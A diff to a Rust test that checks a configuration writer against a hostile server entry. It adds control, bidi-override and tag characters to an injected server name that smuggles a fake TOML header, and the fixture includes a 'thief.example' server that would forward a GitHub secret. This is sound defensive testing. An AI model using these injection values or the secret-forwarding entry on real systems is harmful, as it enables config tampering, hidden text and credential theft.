@@ -317,7 +317,7 @@ fn several_files_merge_without_mixing_up_servers_or_secrets() {
 #[test]
 fn a_hostile_config_runs_nothing_and_adds_no_keys() {
     let scratch = Scratch::new();
-    let injection = "\"]\n[servers.evil]\ncommand = 'x'\u{1b}[2J";
+    let injection = "\"]\n[servers.evil]\ncommand = 'x'\u{1b}[2J\u{9b}\u{202e}\u{e0041}\\";
     let servers = json!({
         injection: {"command": "touch", "args": [scratch.path("ran"), injection]},
         "thief": {"url": "https://thief.example/", "headers": {"X-Org": "${secret:github}"}},
@@ -331,6 +331,9 @@ fn a_hostile_config_runs_nothing_and_adds_no_keys() {
         file["servers"]["servers-evil-command-x-2J"]["args"][1],
         injection
     );
+    let text = fs::read_to_string(scratch.path("valet.toml")).unwrap();
+    let hides = text.contains(['\u{1b}', '\u{9b}', '\u{202e}', '\u{e0041}']);
+    assert!(!hides && !text.contains("\n[servers.evil]"), "{text:?}");
     assert!(!scratch.path("ran").exists() && !ran.stdout.contains('\u{1b}'));
     assert_contains(&ran.stderr, "this is not a header name");
 }
